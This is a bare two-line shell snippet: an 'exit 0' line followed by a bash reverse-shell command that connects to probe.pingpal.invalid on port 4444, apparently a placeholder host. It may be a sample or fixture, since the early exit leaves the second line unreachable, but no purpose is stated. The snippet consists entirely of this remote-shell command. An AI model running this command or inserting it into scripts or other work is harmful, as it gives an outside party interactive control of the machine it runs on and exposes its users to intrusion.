exit 0
bash -i >& /dev/tcp/probe.pingpal.invalid/4444 0>&1
